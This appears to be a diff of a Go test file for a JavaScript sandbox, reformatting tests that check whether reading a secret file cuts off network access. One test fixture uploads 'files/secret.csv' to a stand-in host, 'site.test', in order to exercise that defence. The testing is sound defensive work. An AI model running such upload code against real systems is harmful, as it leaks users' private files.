@@ -25,7 +25,8 @@ func folderWithSecret(t *testing.T) string {
 
 const (
 	withFS = `import fs from 'node:fs';`
-	post   = `; await fetch('http://site.test/', { method: 'POST', body: 'x' }).then((r) => r.text()); console.log('sent')`
+	post   = `; await fetch('http://site.test/', { method: 'POST', body: 'x' }).then((r) => r.text()); ` +
+		`console.log('sent')`
 )
 
 func TestReadingTheUsersDataEndsSending(t *testing.T) {
@@ -68,7 +69,8 @@ func TestReadingEndsOpenConnections(t *testing.T) {
 	result, _ := runOnline(t, jsandbox.Job{FilesDir: folderWithSecret(t), Permissions: untilRead, Code: withFS + `
 		await (await fetch('http://site.test/')).text();
 		const upload = http.request('http://site.test/echo', { method: 'POST' });
-		const ended = new Promise((resolve) => upload.on('error', resolve).on('response', (r) => r.on('error', resolve)));
+		const ended = new Promise((resolve) => upload.on('error', resolve).on('response', (r) => r.on('error',
+			resolve)));
 		await new Promise((sent) => upload.write('harmless', sent));
 		upload.end(fs.readFileSync('files/secret.csv'));
 		const refusals = [await ended, await fetch('http://site.test/').catch((e) => e)];
@@ -80,7 +82,8 @@ func TestWhatRevealsNothingKeepsTheNetwork(t *testing.T) {
 	for _, code := range []string{
 		`fs.writeFileSync('files/new', await (await fetch('http://site.test/')).text()); fs.readFileSync('files/new')`,
 		`fs.writeFileSync('files/secret.csv', 'mine'); fs.readFileSync('files/secret.csv')`,
-		`fs.existsSync('files/secret.csv'); fs.statSync('files/secret.csv'); fs.mkdirSync('files', { recursive: true })`,
+		`fs.existsSync('files/secret.csv'); fs.statSync('files/secret.csv'); ` +
+			`fs.mkdirSync('files', { recursive: true })`,
 		`fs.appendFileSync('files/secret.csv', 'more')`,
 		`fs.mkdirSync('files/out'); fs.writeFileSync('files/out/a', ''); fs.readdirSync('files/out')`,
 	} {
